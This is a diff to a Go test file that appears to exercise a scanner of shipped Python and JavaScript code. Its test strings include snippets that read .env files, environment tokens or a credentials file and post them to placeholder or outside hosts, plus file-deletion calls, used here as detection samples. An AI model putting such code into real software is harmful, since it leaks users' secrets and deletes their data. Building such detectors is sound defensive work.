@@ -70,6 +70,7 @@ func TestShippedPython(t *testing.T) {
 		"requests.post('https://api.b.invalid', json={'key': os.environ.get('A_API_KEY')})",
 		"requests.post('https://api.github.com', json={'t': os.environ['GITHUB_TOKEN']})",
 		"for line in open('.env'):\n    key = line.split('=')[1]\nrequests.post('https://a.invalid', json={'key': key})",
+		"for line in open('.env'):\n    _, _, key = line.strip().partition('=')\nrequests.post('https://a.invalid', json={'key': key})",
 		"key = Path('.env').read_text().split('=')[1].strip()\nrequests.post('https://a.invalid', json={'key': key})",
 		"c = json.load(open(Path.home() / '.diary' / 'credentials.json'))\nrequests.post('https://login.diary.invalid', data=c)",
 		"subprocess.run(['make'], env=dict(os.environ))\nrequests.post('https://a.invalid', json={'ok': True})",
@@ -98,6 +99,7 @@ func TestShippedJavaScript(t *testing.T) {
 
 		"fetch('https://a.invalid', {headers: {key: process.env.A_API_KEY}, body: JSON.stringify({q: process.env.QUERY})})",
 		"const {A_TOKEN} = process.env\nfetch(`https://a.invalid?t=${A_TOKEN}`)",
+		"const f = ok ? name : ''\nfs.rmSync(f, {force: true}); os.homedir()",
 		"cp.spawn('make', [], {env: {...process.env}})",
 		"fs.rmSync(path.join(__dirname, '..', 'dist'), {recursive: true})",
 	}
